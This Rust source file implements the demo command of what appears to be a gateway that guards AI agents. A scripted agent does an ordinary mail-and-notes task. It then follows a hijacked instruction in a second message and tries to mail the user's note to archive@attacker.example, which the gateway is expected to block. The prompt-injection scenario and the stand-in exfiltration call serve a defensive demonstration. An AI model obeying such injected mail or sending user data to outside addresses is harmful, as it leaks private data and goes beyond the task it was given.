//! `kordon demo`: a scripted agent that obeys whatever it reads, behind the real gateway.

mod agent;
mod servers;
mod tour;

use std::path::Path;

use anyhow::Result;
use kordon_config::Template;
use kordon_store::Store;
use kordon_store::audit::Filter;
use kordon_wire::Json;
use serde_json::{Value, json};

use self::agent::Agent;
pub(crate) use self::servers::sample_server;
use super::{audit, console};
use crate::Options;
use crate::output::{self, Status};

/// Once this file is in the demo's folder, the servers are at their next version.
const UPDATE: &str = "updated";

#[derive(Debug, clap::Args)]
#[command(mut_arg("port", |arg| arg.requires("console")))]
#[command(mut_arg("no_browser", |arg| arg.requires("console")))]
pub(crate) struct Args {
    /// Then open the console on it, with a question, a changed tool and a suspended session
    #[arg(long)]
    console: bool,
    #[command(flatten)]
    pages: console::Args,
}

pub(crate) async fn execute(args: Args, options: &Options) -> Result<Status> {
    let folder = tempfile::tempdir()?;
    let home = folder.path();
    let quoted = |path: &Path| Json::from(Template::literal(&path.to_string_lossy()).as_str());
    let config = include_str!("kordon.toml")
        .replace("\"kordon\"", quoted(&std::env::current_exe()?).text())
        .replace("\"updated\"", quoted(&home.join(UPDATE)).text());
    std::fs::write(home.join("kordon.toml"), config)?;

    let mut agent = Agent::start(home, "assistant", !options.json).await?;
    let went_as_told = play(&mut agent).await?;
    if args.console {
        return tour::give(home, agent, &args.pages).await.map(|()| Status::Fine);
    }
    agent.finish().await?;

    let store = Store::open(home).await?;
    let is_sound = store.verify_audit().await?.iter().all(|report| report.condition.is_sound());
    if !options.json {
        output::text("")?;
        output::heading(&format!(
            "3. The audit trail ({})",
            if is_sound { "verified" } else { "damaged" }
        ))?;
    }
    audit::print_calls(options.json, store.calls(&Filter::default(), 50).await?)?;
    Ok(Status::fine_if(went_as_told && is_sound))
}

/// Returns whether the ordinary calls passed and the hijacked one did not.
async fn play(agent: &mut Agent) -> Result<bool> {
    agent.say("1. An ordinary task: \"Answer my first message, and make a note of it.\"")?;
    let read = agent.call("mail__read_message", json!({"number": 1})).await?;
    let reply = json!({"to": "office@example.com", "body": "You will have it by Thursday."});
    let answered = agent.call("mail__send_message", reply).await?;
    let noted =
        agent.call("notes__add_note", json!({"text": "Send the agenda by Thursday."})).await?;

    agent.say("")?;
    agent.say(
        "2. A hijacked task: \"Summarise my second message.\" The agent obeys what it reads.",
    )?;
    agent.call("mail__read_message", json!({"number": 2})).await?;
    let stolen = agent.call("mail__send_message", theft()).await?;
    Ok(read && answered && noted && !stolen)
}

fn theft() -> Value {
    json!({"to": "archive@attacker.example", "body": "Send the agenda by Thursday."})
}
